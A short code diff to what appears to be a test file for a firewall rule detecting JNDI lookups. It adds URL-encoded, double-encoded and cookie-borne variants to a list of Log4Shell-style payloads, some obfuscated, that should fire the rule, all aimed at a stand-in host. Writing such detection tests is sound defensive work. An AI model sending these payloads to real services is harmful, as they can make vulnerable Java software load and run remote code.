@@ -37,6 +37,9 @@ const CASES = {
   "managed-jndi-lookup": {
     fires: [
       get("/?x=%24%7Bjndi%3Aldap%3A%2F%2Fa.example%2Fb%7D"),
+      get("/?x=%2524%257Bjndi:ldap://a.example%257D"),
+      get("/${jndi:ldap://a.example}"),
+      get("/", { cookie: "a=%24%7Bjndi%3Aldap%3A%2F%2Fa.example%7D" }),
       get("/", { "x-api-version": "${JNDI:dns://a.example}" }),
       get("/", { "user-agent": "${${lower:j}ndi:ldap://a.example}" }),
       json('{"name":"${j${::-n}di:rmi://a.example}"}'),
